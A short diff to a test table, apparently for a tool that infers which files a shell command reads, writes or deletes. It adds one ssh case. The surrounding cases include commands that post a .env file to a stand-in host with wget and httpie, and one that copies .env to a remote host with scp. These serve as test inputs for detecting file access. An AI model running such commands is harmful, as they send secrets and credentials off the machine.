@@ -13,6 +13,7 @@ it.each([
   ['wget -qO- --post-file=.env a.example', ['read .env']],
   ['http POST a.example f@key body=@.env mail=a@b', ['read key', 'read .env']],
   ['ssh -i key host', []],
+  ['ssh host -E log', ['edit log']],
   ['scp -i key -P 22 .env user@host:', ['read .env']],
   ['scp host:/srv/x.sh .', ['write ./x.sh']],
   ['rsync -a --delete empty/ /srv', ['read empty/', 'write /srv', 'delete /srv']],
